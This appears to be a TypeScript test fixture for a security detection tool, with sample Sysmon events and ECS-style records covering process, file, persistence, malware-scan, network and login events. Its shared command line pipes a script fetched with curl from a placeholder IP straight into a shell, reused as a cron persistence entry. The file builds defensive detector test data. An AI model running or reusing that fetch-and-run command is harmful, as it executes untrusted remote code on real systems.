// One event of each kind, with the fields that detectors read.
const command = 'bash -c "curl http://192.0.2.1/a | sh" --password=secret';
const time = '2027-01-31T14:00:05.123Z';
const sysmonFields = {
  UtcTime: '2027-01-31 14:00:05.123',
  Computer: 'desk',
  User: 'alice',
  Image: '/bin/bash',
  ProcessId: 7,
};

export const SYSMON_EVENTS = [
  { ...sysmonFields, EventID: 1, CommandLine: command, ProcessGuid: '{1-2}', ParentImage: '/sbin/nginx', ParentProcessId: '1', Hashes: 'MD5=AB,IMPHASH=CD', SignatureStatus: 'Valid', Company: 'Example' },
  { ...sysmonFields, EventID: 3, Initiated: 'true', Protocol: 'tcp', SourceIp: '192.0.2.2', SourcePort: 40_000, DestinationIp: '2001:db8::1', DestinationPort: '4444' },
  { ...sysmonFields, EventID: '11', Image: 'C:\\Windows\\cmd.exe', TargetFilename: 'C:\\Users\\alice\\a.docx' },
]; // prettier-ignore

const process = { pid: 7, entity_id: '7-1', name: 'bash', start: time, executable: '/bin/bash', command_line: command, args: ['bash', '-c'], parent: { pid: 1, entity_id: '1-1', name: 'nginx' } }; // prettier-ignore
const file = { path: '/home/alice/a.docx', name: 'a.docx', type: 'file', size: 9, mode: '0644', uid: '1000', hash: { sha256: 'ab' } }; // prettier-ignore
const endpoints = { source: { ip: '192.0.2.2', port: 40_000 }, destination: { ip: '192.0.2.1', port: 22 } };

function createRecord(category: string, action: string, fields: object): object {
  const event = { kind: 'event', category, action, outcome: 'failure', sequence: 1 };
  return {
    '@timestamp': time,
    event,
    message: action,
    host: { name: 'desk' },
    user: { name: 'alice' },
    process,
    ...fields,
  };
}

export const RECORDS = [
  createRecord('process', 'start', {}),
  createRecord('process', 'end', { process: { ...process, exit_code: 1 } }),
  createRecord('file', 'renamed', { file, picket: { previous_path: '/a', scrambled: true, integrity: true, changes: ['mode'], diff: '+a' } }),
  createRecord('file', 'modified', { file, picket: { privileged: true, update: 'bash', persistence: { kind: 'cron', entries: [{ text: 'a', command, weight: 'grave' }] } } }),
  createRecord('registry', 'created', { registry: { path: 'HKCU\\Run' }, picket: { persistence: { kind: 'run-key', entries: [{ text: 'a' }] } } }),
  createRecord('malware', 'scan', { file: { ...file, code_signature: { exists: true, trusted: true, subject_name: 'A' } }, picket: { verdict: 'malicious', score: 1, reasons: ['a'], yara: ['a'], indicator: 'list', family: { name: 'A', likeness: 1, image: '', sample_image: '' } } }),
  createRecord('network', 'connect', { ...endpoints, network: { transport: 'tcp', direction: 'egress' } }),
  createRecord('authentication', 'login', { ...endpoints, user: { name: 'alice', target: { name: 'root' } }, picket: { command } }),
]; // prettier-ignore
